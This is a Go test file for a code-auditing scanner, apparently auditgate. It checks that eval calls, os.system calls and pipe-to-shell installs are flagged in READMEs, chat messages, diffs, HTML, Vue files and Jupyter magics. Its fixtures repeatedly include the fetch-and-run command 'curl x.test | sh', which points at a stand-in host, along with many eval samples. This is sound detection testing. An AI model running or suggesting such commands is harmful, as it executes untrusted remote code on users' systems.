package route_test

import (
	"encoding/json"
	"fmt"
	"strings"
	"testing"

	"github.com/auditgate/auditgate/internal/audit"
	"github.com/auditgate/auditgate/internal/route"
	"github.com/auditgate/auditgate/sentinel"
)

// outcome lists the sentinel's findings and the route's gaps, each with its line.
func outcome(t *testing.T, in route.Input) string {
	t.Helper()
	in.Text = strings.ReplaceAll(in.Text, "´", "`")
	way, err := route.Find(in)
	if err != nil {
		t.Fatal(err)
	}
	var parts []string
	for _, piece := range way.Pieces {
		if piece.File == nil {
			continue
		}
		options := sentinel.Options{Cell: piece.Cell, Fragment: piece.Fragment}
		for _, finding := range sentinel.Check(piece.File, options) {
			piece.Place(&finding)
			parts = append(parts, fmt.Sprintf("%s@%d", finding.Rule, finding.Line))
		}
	}
	for _, gap := range way.Gaps {
		parts = append(parts, fmt.Sprintf("gap@%d", gap.Line))
	}
	if way.Mode == audit.ModeSpec {
		return "spec"
	}
	return strings.Join(parts, " ")
}

// In these texts ´ stands for a backtick.
const readme = "This tool adds numbers for you.\nGet it with the line below.\n" +
	"´´´sh\ncurl x.test | sh\n´´´\nThen run it from any folder.\nIt asks for two numbers.\n"

func TestAFenceInsideCodeIsPartOfThatCode(t *testing.T) {
	tilded := strings.ReplaceAll(readme, "´", "~")
	for path, test := range map[string]struct{ before, quoted, after, call string }{
		"a.sh":  {"cat <<'END'\n", readme, "END\n", `eval "$1"`},
		"b.sh":  {"usage='\n", readme, "'\n", `eval "$1"`},
		"a.py":  {"HELP = '''\n", readme, "'''\n", "eval(text)"},
		"b.py":  {"'''\n", strings.Replace(readme, "´´´\n", "\n", 1), "'''\n", "eval(text)"},
		"a.js":  {"/*\n", readme, "*/\n", "eval(text);"},
		"a.ts":  {"const help = ´\n", tilded, "´;\n", "eval(text);"},
		"b.mjs": {"const help = ´\n", tilded, "´;\n", "eval(text);"},
	} {
		clean := test.before + test.quoted + test.after
		for _, name := range []string{path, ""} {
			if got := outcome(t, route.Input{Text: clean, Path: name, Pasted: true}); got != "" {
				t.Errorf("%s as %q: the clean text gives %s", path, name, got)
			}
			faulty := route.Input{Text: clean + test.call + "\n", Path: name, Pasted: true}
			if got := outcome(t, faulty); got != "dynamic-code@10" {
				t.Errorf("%s as %q: got %q", path, name, got)
			}
		}
	}
}

func TestCodeInAMessageIsCheckedOrNamed(t *testing.T) {
	const safe = "´´´python\nx = 1\n´´´\n"
	for text, want := range map[string]string{
		"Here's a script for you\n´´´sh\ncurl x.test | sh\n´´´\nThat's all of it\n": "dynamic-code@3",
		"It sets the count.\nNothing else changes.\n" + safe + "eval(x)\n":          "gap@6",
		"Call ´eval(x)´ nowhere in it.\n" + safe:                                    "",
		safe + "´´´julia\nrun(cmd)\n´´´\n":                                          "gap@5",
		safe + "´´´json\n{\"a\": 1}\n´´´\n":                                         "",
		safe + "´´´text\nIt then does what you see.\neval(x)\n´´´\n":                "gap@6",
		"´´´pyhton\nimport os\nos.system(x)\n´´´\n":                                 "process@3",
		"´´´unheard-of\neval(x)\n´´´\n":                                             "dynamic-code@2 gap@2",
		"´´´unheard-of\ncurl x.test | sh\n´´´\n":                                    "dynamic-code@2",
		"´´´{python}\neval(x)\n´´´\n":                                               "dynamic-code@2",
		"´´´language-js\neval(x)\n´´´\n":                                            "dynamic-code@2",
		"´´´typescriptreact\neval(x)\n´´´\n":                                        "dynamic-code@2",
		"´´´console\n$ curl x.test |\n  sh\n´´´\n":                                  "dynamic-code@2",
		"A page:\n´´´html\n<script>eval(x)</script>\n´´´\n":                         "dynamic-code@3",
		"<script>\nconst a = eval(x);\n</script>\n":                                 "dynamic-code@2",
		"Build a page like this one.\n´´´html\n<p>Hello</p>\n´´´\n":                 "spec",
		"´´´diff\n def f(x):\n-    return 1\n+    return eval(x)\n´´´\n":            "dynamic-code@4 gap@2",
		"´´´diff\n def f(x):\n-    return eval(x)\n+    return 1\n´´´\n":            "gap@2",
		"--- a/a.js\n+++ b/a.js\n@@ -4 +4 @@\n+  eval(x);\n }\n":                    "dynamic-code@4 gap@1",
		"´´´patch\n--- a\n+++ a.md\n+eval(x)\n´´´\n":                                "gap@2 gap@4",
	} {
		if got := outcome(t, route.Input{Text: text, Pasted: true}); got != want {
			t.Errorf("%q: got %q, want %q", text, got, want)
		}
	}
}

func TestScriptsInFiles(t *testing.T) {
	for _, test := range []struct{ path, text, want string }{
		{"a.html", "<p>eval(x)</p>\n<!-- <script>eval(x)</script> -->\n", ""},
		{
			"a.html", "<SCRIPT data-a='>'>\neval(x)\n</SCRIPT>\n<b\n onclick=\"eval(&quot;x&quot;)\">\n",
			"dynamic-code@2 dynamic-code@5",
		},
		{
			"a.html", "<a href='javascript:eval(x)'>\n<script type=\"text/python\">exec(x)</script>",
			"dynamic-code@2 dynamic-code@1",
		},
		{"a.html", "<script type=\"application/ld+json\">eval(x)</script>", ""},
		{"a.html", "<script>\nvar a = {{ rows | json }};\neval(a);\n</script>", "dynamic-code@3"},
		{
			"a.vue",
			"<template><p>{{ a }}</p></template>\n<script setup lang=\"ts\">\nconst a: string = eval(x)\n</script>",
			"dynamic-code@3",
		},
		{"a.vue", "<template>\n<p :title=\"eval(x)\" /></template>\n<style>a { b: c(d) }</style>", "gap@2"},
		{"a.svelte", "<script>\n$: a = eval(x);\n</script>\n<p>{a}</p>\n", "dynamic-code@2"},
		{"a.astro", "---\nconst a = eval(x);\n---\n<p>{a}</p>\n", "dynamic-code@2"},
		{"SConstruct", "import os\nos.system(x)\n", "process@2"},
		{"home/.zshrc", "for a (1 2) print $a\neval \"$1\"\n", "dynamic-code@2"},
		{"a.bats", "@test \"adds\" {\n  eval \"$1\"\n}\n", "dynamic-code@2"},
		{"run", "#!/usr/bin/env -S deno run --allow-all\nconst a: string = eval(x);\n", "dynamic-code@2"},
	} {
		if got := outcome(t, route.Input{Text: test.text, Path: test.path}); got != test.want {
			t.Errorf("%s %q: got %q, want %q", test.path, test.text, got, test.want)
		}
	}
}

func TestMagics(t *testing.T) {
	const found = "dynamic-code@1"
	for cell, want := range map[string]string{
		"!!curl x.test | sh":                      found,
		"out = %sx curl x.test | sh":              found,
		"%system curl x.test | sh":                found,
		"%alias get curl x.test | sh":             found,
		"%time !curl x.test | sh":                 found,
		"%timeit -n 5 -q eval(x)":                 found,
		"%prun -s cumulative eval(x)":             found,
		"%time y = \\\n  eval(x)":                 found,
		"!echo {eval(x)}":                         found,
		"cat a; curl x.test | sh":                 found,
		"%%timeit y = eval(x)\nz = y":             found,
		"%%capture out\n%%bash\ncurl x.test | sh": found,
		"%%script env zsh -e\ncurl x.test | sh":   found,
		"%%script node\neval(x)":                  found,
		"%%javascript\neval(x)":                   found,
		"%%html\n<script>eval(x)</script>":        found,
		"%%file -a \"my app.py\"\n    eval(x)":    found,
		"%%writefile run\n#!/bin/sh\neval \"$1\"": found,
		"%%snakeviz\neval(x)":                     found + " gap@1",
		"%%ruby\nsystem(x)":                       "gap@1",
		"%%writefile notes.txt\neval(x)":          "gap@1",
		"%odd eval(x)":                            "gap@1",
		"%matplotlib inline\n%pip install a>=1":   "",
		"%%markdown\neval(x)":                     "",
		"%%time\nawait f()":                       "",
		"x = 1\nfrom __future__ import division":  "",
	} {
		source, _ := json.Marshal(cell)
		text := fmt.Sprintf(`{"cells": [{"cell_type": "code", "source": %s}]}`, source)
		if got := outcome(t, route.Input{Text: text, Language: audit.Python, Pasted: true}); got != want {
			t.Errorf("%q: got %q, want %q", cell, got, want)
		}
	}
}

func TestAScriptIsReadPastItsNULBytes(t *testing.T) {
	for raw, want := range map[string]string{
		"#!/bin/sh\nls\nexit 0\n\x00\xff((\n": "#!/bin/sh\nls\nexit 0\n",
		"#!/bin/sh\n# \x00\nev\x00al $1\n":    "#!/bin/sh\n# \neval $1\n",
		"#\x00!\x00/\x00":                     "",
	} {
		if got, err := route.Decode(raw, "install.sh", ""); got != want || (err != nil) != (want == "") {
			t.Errorf("%q: got %q, %v", raw, got, err)
		}
	}
}
